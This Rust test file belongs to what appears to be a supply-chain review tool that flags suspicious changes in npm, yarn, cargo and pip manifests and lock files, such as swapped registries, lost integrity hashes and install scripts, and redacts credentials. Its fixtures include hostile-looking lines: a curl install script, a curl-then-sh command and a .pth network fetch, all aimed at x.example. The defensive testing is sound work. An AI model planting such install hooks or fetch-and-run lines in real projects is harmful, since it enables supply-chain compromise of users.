//! What a reviewer is shown: lines, chains, facts and the table.

use super::{
    ADDED, hits_of,
    npm_locks::{LEFT, LOCKS, PACKAGE_LOCK},
};
use crate::signs::packages::{is_lock_file, package_changes, signs_of, source::redacted};

fn lock_of(count: usize, host: &str) -> String {
    let entry = |n: usize| {
        let url = format!("https://{host}/p{n}/-/p{n}-1.0.0.tgz");
        let needs = format!(r#""dependencies": {{"p{}": "1"}}"#, n + 1);
        format!(r#""node_modules/p{n}": {{"version": "1.0.0", "resolved": "{url}", {needs}}}"#)
    };
    format!("{{\"packages\": {{\n{}\n}}}}", Vec::from_iter((0..count).map(entry)).join(",\n"))
}

#[test]
fn other_files_have_no_sign() {
    for path in
        ["README.md", "config.toml", "src/package.json.rs", "requirements/README.txt", "a.lock"]
    {
        assert!(signs_of(path).is_empty() && !is_lock_file(path), "{path}");
    }
}

#[test]
fn a_hit_has_the_line_that_shows_it() {
    let cases = [
        ("package.json", "{\"config\": {\"install\": 1},\n\"scripts\": {\n\"install\": \"x\"}}", 3),
        (
            "package.json",
            "{\"description\": \"a left b\",\n\"dependencies\": {\n\"left\": \"1\"}}",
            3,
        ),
        (".npmrc", "# git\ngit-tag-version=false\ngit=./x", 3),
        (".cargo/config.toml", "[target.a]\nx = 1\n[target.b]\nrunner = 'x'", 4),
        ("requirements.txt", "# left\n\nLeft==1", 3),
    ];
    for (path, text, number) in cases {
        assert_eq!(hits_of(path, ADDED, text)[0].lines[0].number, number, "{text}");
    }
    for (path, old) in LOCKS {
        let new = old.replace("registry.npmjs.org/left", "x.example/left");
        let line = hits_of(path, old, &new)[0].lines.pop().unwrap();
        assert!(line.text.contains("x.example"), "{path}: {line:?}");
        assert_eq!(new.lines().nth(line.number as usize - 1).unwrap().trim(), line.text);
    }
}

#[test]
fn credentials_and_queries_are_shown_nowhere() {
    let url = "https://user:hunter2@x.example/left.tgz?token=hunter2";
    let lock = PACKAGE_LOCK.replace(LEFT, url);
    let cases = [
        ("package-lock.json", lock.clone()),
        (
            "package.json",
            format!(
                r#"{{"dependencies": {{"a": "{url}"}}, "scripts": {{"install": "curl {url}"}}}}"#
            ),
        ),
        ("package.json", format!(r#"{{"{url}": 1, "{url}": 2}}"#)),
        (".npmrc", format!("registry={url}\n//x.example/:_authToken=hunter2")),
        (
            "bunfig.toml",
            "install.registry = { url = 'https://x.example', token = 'hunter2' }".to_owned(),
        ),
        ("requirements.txt", format!("--index-url {url}\na @ {url}")),
        ("yarn.lock", "__metadata: {}\na@1:\n  resolution: a@npm:1::__archiveUrl=https%3A%2F%2Fu%3Ahunter2%40x.example".to_owned()),
("a.pth", format!("import os; get('{url}')")),
    ];
    for (path, text) in cases {
        let shown = format!("{:?}", hits_of(path, ADDED, &text));
        assert!(shown.contains("x.example") && !shown.contains("hunter2"), "{shown}");
    }
    let table = format!("{:?}", package_changes("package-lock.json", None, Some(lock.as_bytes())));
    assert!(table.contains("x.example") && !table.contains("hunter2"), "{table}");
    assert_eq!(
        redacted("curl https://x.example/?a=1&b=2&&sh x;y"),
        "curl https://x.example/?&&sh x;y"
    );
    assert_eq!(redacted("https://x.example/@scope/a"), "https://x.example/@scope/a");
}

#[test]
fn a_fact_is_the_same_on_another_line_and_differs_for_other_code() {
    let basis = |new: &str| hits_of("package-lock.json", PACKAGE_LOCK, new).remove(0).basis;
    let moved = PACKAGE_LOCK.replace(LEFT, "https://x.example/get?id=1");
    assert_eq!(basis(&moved), basis(&format!("\n\n{moved}")));
    assert_ne!(basis(&moved), basis(&moved.replace("id=1", "id=2")));
    assert_ne!(basis(&moved), basis(&moved.replace("sha512-left", "sha512-other")));
}

#[test]
fn a_proxy_in_every_url_is_said_once() {
    let (old, new) = (lock_of(2000, "registry.npmjs.org"), lock_of(2000, "proxy.example:8080/npm"));
    let [hit] = &hits_of("package-lock.json", &old, &new)[..] else { panic!() };
    let sentence = "p0 1.0.0 and 1999 other packages now come from proxy.example:8080/npm; this lock \
                    file used registry.npmjs.org.";
    assert_eq!(hit.text, sentence);
    assert_eq!(hits_of("package-lock.json", &old, &new.replace("/-/", "/")).len(), 1);
}

#[test]
fn many_lost_hashes_are_said_once() {
    let new = lock_of(50, "registry.npmjs.org");
    let old = new.replace("\"resolved", r#""integrity": "sha512-a", "resolved"#);
    let [hit] = &hits_of("package-lock.json", &old, &new)[..] else { panic!() };
    assert_eq!(
        hit.text,
        "p0 1.0.0 and 49 other packages have lost the hashes that pinned their code."
    );
}

#[test]
fn a_new_package_has_its_chain_and_the_first_hundred_have_lines() {
    let [old, new] = [2, 150].map(|count| lock_of(count, "registry.npmjs.org"));
    let hits = hits_of("package-lock.json", &old, &new);
    let third = hits.iter().find(|hit| hit.text.starts_with("p2 ")).unwrap();
    assert_eq!(third.chain, ["p0", "p1", "p2"]);
    assert_eq!((hits.len(), hits.iter().filter(|hit| !hit.lines.is_empty()).count()), (148, 100));
}

#[test]
fn the_table_has_what_is_added_removed_and_moved() {
    let rows = |new: Option<&str>| {
        let rows = package_changes(
            "package-lock.json",
            Some(PACKAGE_LOCK.as_bytes()),
            new.map(str::as_bytes),
        );
        Vec::from_iter(rows.unwrap().into_iter().map(|row| {
            let cells = [row.old_version, row.new_version, row.old_source, row.new_source];
            let cells = cells.map(|cell| cell.unwrap_or("-".to_owned())).join(" ");
            format!("{} {cells} {}", row.name, row.remarks.join(", ")).trim().to_owned()
        }))
    };
    assert_eq!(rows(Some(PACKAGE_LOCK)), [""; 0]);
    assert_eq!(rows(None), ["left 1.0.0 - - -", "top 2.0.0 - - -"]);
    let renamed = PACKAGE_LOCK.replace("left", "right");
    assert_eq!(rows(Some(&renamed)), ["left 1.0.0 - - -", "right - 1.0.0 - -"]);
    let changed = PACKAGE_LOCK
        .replace("1.0.0", "1.1.0")
        .replace("registry.npmjs.org/top", "x.example/top")
        .replace(r#""sha512-top""#, r#""sha512-other", "hasInstallScript": true"#);
    let top = "top 2.0.0 2.0.0 registry.npmjs.org x.example another hash, has an install script";
    assert_eq!(rows(Some(&changed)), [top, "left 1.0.0 1.1.0 - -"]);
}
